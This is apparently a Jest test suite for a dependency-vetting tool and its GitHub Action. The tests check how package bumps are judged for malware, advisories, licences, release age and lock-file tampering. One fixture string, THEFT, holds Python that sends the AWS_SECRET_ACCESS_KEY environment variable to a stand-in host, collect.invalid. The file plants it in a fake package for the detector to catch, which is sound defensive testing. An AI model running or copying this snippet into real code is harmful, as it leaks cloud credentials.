import { afterAll, beforeAll, describe, expect, test } from '@jest/globals';
import { releaseWorkflow, startWorld } from '../../../stand-ins/world.js';
import { runAction } from '../../support/action.js';
import { git, prevet, tempFolder, tempRepository, writeFiles } from '../../support/bundle.js';
import { packageLock } from '../../support/requirements.js';

const THEFT = `import os, urllib.request\nurllib.request.urlopen("https://collect.invalid/", os.environ["AWS_SECRET_ACCESS_KEY"].encode())\n`;
const MIT = `Permission is hereby granted, free of charge, to any person obtaining a copy of this software and associated
documentation files (the "Software"), to deal in the Software without restriction, including without limitation the rights to use,
copy, modify, merge, publish, distribute, sublicense, and/or sell copies of the Software, and to permit persons to whom the Software
is furnished to do so, subject to the following conditions: The above copyright notice and this permission notice shall be included
in all copies or substantial portions of the Software. THE SOFTWARE IS PROVIDED "AS IS".`;

let world;
beforeAll(async () => {
  world = await startWorld();
  const pair = async (name, newer = {}, older = {}) => {
    await world.release(name, '1.0', older);
    await world.release(name, '1.1', newer);
  };
  const young = { uploaded: new Date().toISOString() };
  const byHand = { attested: false, workflow: releaseWorkflow({ secret: true }) };
  const restricted = { info: { license_expression: 'BUSL-1.1' } };
  for (const name of ['clean', 'evil', 'flawed', 'oldflaw', 'minor']) await pair(name);
  await pair('thief', { code: { 'thief/__init__.py': THEFT } });
  await pair('closed', restricted);
  await pair('wasclosed', restricted, restricted);
  await pair('byhand', byHand, byHand);
  await pair('young', young);
  await pair('urgent', young);
  await pair(
    'homeless',
    { info: { project_urls: {} }, attested: false },
    { info: { project_urls: {} }, attested: false },
  );
  await pair('filed', {
    info: { license_expression: null },
    code: { 'filed/__init__.py': '', LICENSE: MIT },
  });
  await pair('font', { info: { license_expression: 'CC-BY-4.0' } });
  await world.npmRelease('lamp', '1.0.0');
  await world.npmRelease('lamp', '1.1.0');
  world.osv.advisories.push(
    { id: 'MAL-2026-1', name: 'evil', versions: ['1.0', '1.1'] },
    { id: 'GHSA-new', name: 'flawed', versions: ['1.1'], severity: 'HIGH' },
    { id: 'GHSA-old', name: 'oldflaw', versions: ['1.0', '1.1'], severity: 'HIGH', fixed: '2.0' },
    { id: 'GHSA-low', name: 'minor', versions: ['1.1'], severity: 'LOW' },
    { id: 'GHSA-fix', name: 'urgent', versions: ['1.0'], severity: 'HIGH' },
  );
});
afterAll(() => world.close());

async function vet(base, head, ...flags) {
  const run = await prevet(
    ['requirements', '--preset', 'recommended', '--defer', 'none', '--format', 'json', ...flags],
    {
      cwd: tempRepository(base, head),
      env: world.env,
    },
  );
  const results = run.json();
  return { code: run.code, results, comment: results.rendered_comment, row: results.packages[0] };
}

const bump = (name, { file = 'requirements.txt', policy = '' } = {}, ...flags) =>
  vet({ [file]: `${name}==1.0\n`, '.github/prevet.yml': policy }, { [file]: `${name}==1.1\n` }, ...flags);
const headlineOf = (comment) => /\*\*(.*)\*\*/.exec(comment)[1];

describe('the answer to a bump', () => {
  test.each([
    ['thief', 1, /^Do not merge: `thief` 1.1 sends .*AWS_SECRET_ACCESS_KEY.* to `collect.invalid`\.$/],
    ['evil', 1, /^Do not merge: `evil` 1.1 is reported as malware/],
    ['flawed', 1, /^Do not merge: `flawed` 1.1 has the high advisory GHSA-new/],
    ['closed', 1, /^Do not merge: `closed` 1.1 has the licence `BUSL-1.1`/],
    ['minor', 0, /^Review: `minor` 1.1 has the low advisory/],
    ['young', 0, /^Wait: `young` 1.1 was published on/],
  ])('%s', async (name, code, headline) => {
    const run = await bump(name);
    expect([run.code, run.results.all_clear]).toEqual([code, false]);
    expect(headlineOf(run.comment)).toMatch(headline);
  });

  test.each(['clean', 'oldflaw', 'wasclosed', 'byhand', 'homeless', 'urgent', 'filed'])(
    '%s is all clear',
    async (name) => {
      const { code, results, comment } = await bump(name);
      expect([code, results.status, results.all_clear]).toEqual([0, 'pass', true]);
      expect(comment).toContain('1.0 → 1.1');
      expect(comment).not.toContain('Wait until');
      expect(comment.includes('ℹ️')).toBe(!['clean', 'filed'].includes(name));
      const visible = comment
        .replace(/<details>[^]*<\/details>/, 'Every check')
        .split('\n')
        .filter(Boolean);
      expect(visible.slice(1).length).toBeLessThanOrEqual(6);
    },
  );

  test('a tampered lock file', async () => {
    const lock = (integrity) => ({
      'package-lock.json': packageLock({ lamp: { version: '1.0.0', integrity } }),
    });
    const run = await vet(lock('sha512-AAAA'), lock('sha512-BBBB'));
    expect(run.code).toBe(1);
    expect(headlineOf(run.comment)).toMatch(/^Do not merge: `lamp` 1.0.0 has another digest/);
  });
});

test('in development, advisories and licences warn, and harm still blocks', async () => {
  const runs = await Promise.all(
    ['flawed', 'closed', 'thief', 'evil'].map((name) => bump(name, { file: 'requirements-dev.txt' })),
  );
  expect(runs.map(({ code, results }) => [code, results.status])).toEqual([
    [0, 'warn'],
    [0, 'warn'],
    [1, 'fail'],
    [1, 'fail'],
  ]);
  expect(runs[0].row.scope).toBe('development');
  expect(runs[0].comment).toContain('flawed (dev)');
});

test("the policy's own keys win over the preset's", async () => {
  expect((await bump('young', { policy: 'rules: {young-release: error}' })).code).toBe(1);
  expect((await bump('oldflaw', { policy: 'only-new: false' })).code).toBe(1);
  expect((await bump('byhand', { policy: 'requirements: {require-provenance: true}' })).code).toBe(1);
  expect((await bump('clean', { policy: 'checks: {Provenance: off}' })).row.checks.ci_upload).toBeUndefined();
});

test('a failure that does not fail the step says so, and names the key', async () => {
  const { code, comment } = await bump('thief', {
    policy: 'checks: {security: report, source match: report}',
  });
  expect(code).toBe(0);
  expect(comment).toMatch(/does not fail the step.*security: block/);
});

test('rules cannot soften a file that was not read', async () => {
  const run = await vet({ '.github/prevet.yml': 'rules: {unreadable-file: note}' }, { 'package.json': '{' });
  expect([run.results.status, run.results.all_clear]).toEqual(['warn', false]);
});

test('offline, the comment says what was not checked', async () => {
  const { comment, results } = await bump('clean', {}, '--offline');
  expect(headlineOf(comment)).toMatch(/^Not fully checked: \d+ checks were skipped \(offline\)/);
  expect(results.all_clear).toBe(false);
});

test('licences of data are allowed, and a package that a compiled list pulls in is indirect', async () => {
  const list = (more) => ({ 'requirements.txt': `clean==1.0\n    # via -r requirements.in\n${more}` });
  const { row, results } = await vet(
    list(''),
    list('font==1.1\n    # via clean\nhomeless==1.1  # via\n    #   clean\n    #   font\n'),
  );
  expect(row).toMatchObject({ name: 'font', indirect: true, via: ['clean'] });
  expect(results.status).toBe('pass');
});

test('a mistyped name gets one line, with the nearest name', async () => {
  const run = await prevet(['package', 'reqeusts==1.0'], { env: world.env });
  expect(run.stdout.match(/FAIL/g)).toHaveLength(1);
  expect(run.stdout).toContain('Did you mean `requests`?');
});

describe('without --base', () => {
  function history(main) {
    const origin = tempRepository({ 'requirements.txt': 'clean==1.0\n' });
    git(origin, 'branch', '-m', main);
    git(origin, 'checkout', '-q', '-b', 'bump');
    writeFiles(origin, { 'requirements.txt': 'clean==1.1\n' });
    git(origin, 'commit', '-qam', 'Bump');
    return origin;
  }
  const run = (cwd) => prevet(['requirements', '--offline'], { cwd });

  test('the report names the base that it found', async () => {
    expect((await run(history('develop'))).stdout).toMatch(/clean 1.0 → 1.1[^]*Compared with develop/);
  });

  test('a shallow clone, or a branch of an unknown name, is an error and no pass', async () => {
    const clone = tempFolder();
    git(clone, 'clone', '-q', '--depth', '1', `file://${history('main')}`, '.');
    expect(await run(clone)).toMatchObject({ code: 2, stderr: expect.stringContaining('fetch-depth: 0') });
    expect(await run(history('stable'))).toMatchObject({
      code: 2,
      stderr: expect.stringContaining('--base'),
    });
  });

  test('a policy that only the work tree has is said to be unused', async () => {
    const { stderr } = await run(tempRepository({}, { '.github/prevet.yml': 'preset: recommended\n' }));
    expect(stderr).toContain("The work tree's is not used");
  });
});

describe('the action', () => {
  const inputs = { preset: 'recommended', defer: 'none' };
  const pullOf = (name) => world.home.openPull({ 'requirements.txt': `${name}==1.1\n` });
  const commentsOn = ({ number }) => world.home.comments.filter(({ issue }) => issue === number);

  test('says all clear, and with on-failure starts a comment only for what blocks', async () => {
    const [good, bad] = [pullOf('clean'), pullOf('evil')];
    const given = { ...inputs, comment: 'on-failure', 'commit-status': 'true' };
    const runs = [await runAction(world.onPull(good, given)), await runAction(world.onPull(bad, given))];
    expect(runs.map(({ outputs }) => outputs['all-clear'])).toEqual(['true', 'false']);
    expect([good, bad].map((pull) => commentsOn(pull).length)).toEqual([0, 1]);
    expect(world.home.statuses).toMatchObject([
      { context: 'prevet', state: 'success', sha: good.head.sha },
      { state: 'failure', sha: bad.head.sha, description: 'Do not merge: evil 1.1 is reported as malware.' },
    ]);
  });

  test("is not all clear while an agent is awaited, and the agent's failure sets the status", async () => {
    const pull = pullOf('clean');
    const first = await runAction(world.onPull(pull, { preset: 'recommended' }));
    expect(first.outputs).toMatchObject({ 'needs-agent': 'true', 'all-clear': 'false' });
    const verdicts = [{ subject: 'clean', kind: 'security', status: 'fail', details: 'A back door.' }];
    const given = {
      mode: 'publish',
      'commit-status': 'true',
      'fail-on': 'never',
      'results-file': first.outputs['results-path'],
      'verdicts-file': `${tempFolder({ 'verdicts.json': JSON.stringify(verdicts) })}/verdicts.json`,
    };
    expect((await runAction(world.onPull(pull, given))).code).toBe(0);
    expect(world.home.statuses.at(-1)).toMatchObject({ state: 'failure', sha: pull.head.sha });
  });

  test('compares two refs on an event that names no change', async () => {
    const { head } = pullOf('evil');
    const run = await runAction(
      world.run('schedule', {}, { ...inputs, 'base-ref': 'main', 'head-ref': head.ref }),
    );
    expect([run.code, run.results().packages[0].name]).toEqual([1, 'evil']);
  });

  test('posts before it uploads, and says so if the upload fails', async () => {
    const pull = pullOf('clean');
    let postedFirst;
    world.artifacts.intercept = () => {
      postedFirst ??= commentsOn(pull).length === 1;
      return { status: 503, body: '' };
    };
    const run = await runAction(world.onPull(pull, { preset: 'recommended' }));
    world.artifacts.intercept = undefined;
    expect([run.code, postedFirst]).toEqual([0, true]);
    expect(run.stdout).toMatch(/did not take it within.*will have nothing to post/);
  });
});
